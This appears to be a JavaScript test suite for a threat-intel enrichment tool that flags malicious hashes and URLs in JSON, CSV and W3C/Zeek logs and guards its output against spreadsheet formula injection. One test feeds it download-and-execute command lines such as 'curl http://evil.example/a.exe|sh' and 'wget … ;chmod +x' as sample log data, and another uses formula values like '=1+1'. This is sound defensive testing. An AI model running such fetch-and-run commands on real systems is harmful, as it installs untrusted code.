import { gzipSync } from 'node:zlib';
import { parse } from 'csv-parse/sync';
import fc from 'fast-check';
import { expect, test } from 'vitest';
import { databaseWith, enriched, file, pages, variety } from '../../support/intel.js';

const { md5, sha1, sha256 } = file(1);
const known = () => databaseWith(...variety(), pages.url('http://bücher.example/é', 'malicious'));
const matchesOf = (line) =>
  (JSON.parse(line).threat?.enrichments ?? []).map(({ matched }) => `${matched.field} ${matched.atomic}`);

test('hashes and URLs are found in any field, and only active ones that are not allowed match', async () => {
  const database = await known();
  const events = [
    { file: { hash: { sha1: sha1.toUpperCase() } } },
    { Hashes: `SHA1=${sha1},MD5=${md5},SHA256=${sha256},IMPHASH=${md5}` },
    { message: 'GET (https://ODD.example:443), twice.', list: [{ own: file(5).md5 }] },
    { request_url: 'bücher.example/é', path: 'odd.example/' },
    { Hashes: `IMPHASH=${md5}`, longer: `${md5}a`, old: file(3).sha1, allowed: file(4).sha1, url: 'https://fine.example/' },
  ];
  const log = events.map((event) => JSON.stringify(event)).join('\n');
  expect((await enriched(database, log)).text.split('\n').map(matchesOf)).toEqual([
    [`file.hash.sha1 ${sha1.toUpperCase()}`],
    [`Hashes ${sha1}`],
    ['message https://ODD.example:443', `list.own ${file(5).md5}`],
    ['request_url bücher.example/é', 'path odd.example/'],
    [],
  ]);
  const named = await enriched(database, log, {
    fields: ['file.hash', 'path', 'old'],
    only_matches: true,
    include_inactive: true,
  });
  expect(named.text.split('\n').map(matchesOf)).toEqual([
    [`file.hash.sha1 ${sha1.toUpperCase()}`],
    ['path odd.example/'],
    [`old ${file(3).sha1}`],
  ]);
});

test('a line keeps its own bytes, and one that does not parse passes through and is counted', async () => {
  const database = await known();
  const own = `{ "id": 9007199254740993, "price": 1.50, "é": "\\u00e9", "h": "${md5}"`;
  const untouched = [
    '{cut',
    '[1]',
    '',
    '{"a": 1e400}',
    `{"deep": ${'['.repeat(9000)}${']'.repeat(9000)}}`,
    `{"long": "${md5} ${'x'.repeat(5e6)}"}`,
  ];
  const threats = ['{}', '{"enrichments": [{"theirs": 1}], "a": "}"}', '"high"'].map(
    (threat) => `{"threat": ${threat}, "h": "${md5}"}`,
  );
  const { text, ...counts } = await enriched(database, `\ufeff${[`${own} }`, ...untouched, ...threats].join('\r\n')}`);
  const [first, ...rest] = text.split('\r\n');
  expect(first.startsWith(`\ufeff${own} ,"threat":{"enrichments":[{`)).toBe(true);
  expect(rest.slice(0, -3).join() === untouched.join()).toBe(true);
  expect(rest.slice(-3).map((line) => JSON.parse(line))).toMatchObject([
    { threat: { enrichments: [{ indicator: { type: 'file' } }] } },
    { threat: { enrichments: [{ theirs: 1 }, { matched: { field: 'h' } }], a: '}' } },
    { threat: 'high', 'threat.enrichments': [{}] },
  ]);
  expect(counts).toMatchObject({ matched: 4, unmatched: 1, unparsed: 4 });
  expect((await enriched(database, text)).text === text).toBe(true);
});

const ADDED = ['threat_verdict', 'threat_indicator', 'threat_field', 'threat_families', 'threat_sources', 'threat_match'];

test('CSV is read as spreadsheets save it', async () => {
  const database = await known();
  const table = (delimiter, ending) =>
    ['note,hash', `"two${ending}lines, ""é""",${file(2).sha1}`, 'short', '']
      .map((line) => line.replace(/,(?! )/, delimiter))
      .join(ending);
  const expected = (ending) => [
    ['note', 'hash', ...ADDED],
    [`two${ending}lines, "é"`, file(2).sha1, 'malicious', file(2).sha1, 'hash', `'=1+1,"x"\nFamily`, 'family_feed', 'exact'],
    ['short', '', '', '', '', '', '', ''],
  ];
  for (const [log, delimiter, ending, more] of [
    [table(',', '\n'), ',', '\n'],
    [`\ufeff${table(';', '\r\n')}`, ';', '\r\n'],
    [table(',', '\r'), ',', '\r'],
    [`sep=|\r\n${table('|', '\r\n')}`, '|', '\r\n', { from_line: 2 }],
    [Buffer.from(`\ufeff${table('\t', '\r\n')}`, 'utf16le'), '\t', '\r\n'],
    [gzipSync(table(',', '\n')), ',', '\n'],
    [Buffer.from(table(';', '\r\n'), 'latin1'), ';', '\r\n', { encoding: 'latin1' }],
  ])
    expect(parse((await enriched(database, log)).bytes, { bom: true, delimiter, ...more })).toEqual(expected(ending));

  const broken = await enriched(database, `a,b\n"open,1,2\n"x",${md5}\n5" disk,${md5}\n`, { only_matches: true });
  expect(broken).toMatchObject({ matched: 2, unparsed: 1 });
  expect(await enriched(database, `${md5}\n${sha1}\n`)).toMatchObject({ matched: 2 });
  for (const [log, options] of [
    [`,md5\n0,${md5}\n`, { fields: ['md5'] }],
    [`Exported,2026-01-01\nhost,user,md5\na,b,${md5}\n`, { fields: ['md5'] }],
    [`"@timestamp",script,md5\n1,"run\n{ more }",${md5}\n`],
    [`command\tmd5\n"C:\\a b.exe" /s\t${md5}\n`],
    [`a,b\nc,${md5}\n`, { header: false }],
  ])
    expect(await enriched(database, log, options), log).toMatchObject({ matched: 1, unparsed: 0 });
  await expect(enriched(database, 'a,b\n1,2\n', { fields: ['hash'] })).rejects.toThrow('no column hash');
  await expect(enriched(database, Buffer.from('504b030414', 'hex'))).rejects.toThrow('not text');
});

test('however a CSV log is cut into pieces, each row keeps its cells and its place', async () => {
  const database = await known();
  const cell = fc.oneof(
    fc.string({ unit: fc.constantFrom('a', ',', '"', '\n', '\r', ' ', 'é'), minLength: 1 }),
    fc.constant(md5),
  );
  const property = fc.asyncProperty(
    fc.array(fc.tuple(fc.constant('x'), cell, cell), { maxLength: 8 }),
    fc.integer({ min: 1, max: 90 }),
    async (rows, size) => {
      const log = [['a', 'b', 'c'], ...rows]
        .map((row) => `${row.map((text) => (/\W/.test(text) ? `"${text.replaceAll('"', '""')}"` : text))}\r\n`)
        .join('');
      const [, ...read] = parse((await enriched(database, log, {}, size)).bytes);
      expect(read.map((row) => row.slice(0, 4))).toEqual(rows.map((row) => [...row, row.includes(md5) ? 'malicious' : '']));
    },
  );
  await fc.assert(property, { seed: 6, numRuns: 40 });
});

test('a URL is found in a command line, and a hash in a URL', async () => {
  const url = 'http://evil.example/a.exe';
  const database = await databaseWith(pages.url(url, 'malicious'), pages.listed('Emotet', file(1)));
  const commands = [
    `DownloadFile('${url}','a.exe')`,
    `wget ${url};chmod +x a.exe`,
    `curl ${url}|sh`,
    `curl \\"${url}\\"`,
    `http://ok.example/,${url}`,
    `https://cdn.example/${sha256}`,
  ];
  const log = commands.map((command) => JSON.stringify({ command })).join('\n');
  expect(await enriched(database, log)).toMatchObject({ matched: commands.length });
  expect(await enriched(database, JSON.stringify({ command: `${url}.txt` }))).toMatchObject({ matched: 0 });
});

test.for([
  ['w3c with commas', '#Fields: a,NAME\n', ','],
  ['w3c with tabs', '#Fields: a NAME\n', '\t'],
  ['w3c with spaces', '#Fields: a NAME\n', ' '],
  ['zeek', '#fields\ta\tNAME\n', '\t'],
])('a log in %s gains no cell that a spreadsheet would run', async ([, directive, separator]) => {
  const database = await known();
  for (const name of ['=1+1', '@SUM(1)', '+1+1', '-1+1', '"=1+1']) {
    const { text, matched } = await enriched(database, `${directive.replace('NAME', name)}x${separator}${sha1}\n`);
    const [cells] = parse(text.split('\n')[1], { delimiter: separator, relax_quotes: true });
    expect([matched, cells.length]).toEqual([1, 8]);
    expect(cells.filter((cell) => /^[=+@-]./.test(cell))).toEqual([]);
  }
});
